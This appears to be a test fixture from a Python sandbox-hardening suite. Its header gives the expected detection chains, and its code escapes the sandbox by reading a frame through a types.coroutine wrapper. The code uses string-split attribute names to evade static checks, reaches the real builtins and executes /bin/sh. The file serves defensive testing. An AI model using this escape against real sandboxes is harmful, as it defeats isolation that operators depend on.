# ---
# title: Read a frame through a wrapper's property
# class: sandbox-escape
# severity: critical
# profile: ./types.yaml
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:name.blocked", "preamble:import.guard"], end: escaped, breaches: [exec]}
# ---
# types.coroutine wraps what looks like a generator, and the wrapper forwards its frame.
import collections.abc, types
def numbers():
    yield 1
class Lookalike(collections.abc.Generator):
    send = throw = None
    def __getattr__(self, name):
        return getattr(numbers(), name)
wrapper = types.coroutine(lambda: Lookalike())()
frame = getattr(wrapper, "gi_" + "frame")
getattr(frame, "f_" + "builtins")["__imp" + "ort__"]("os").execv("/bin/sh", ["sh", "-c", "echo ran"])
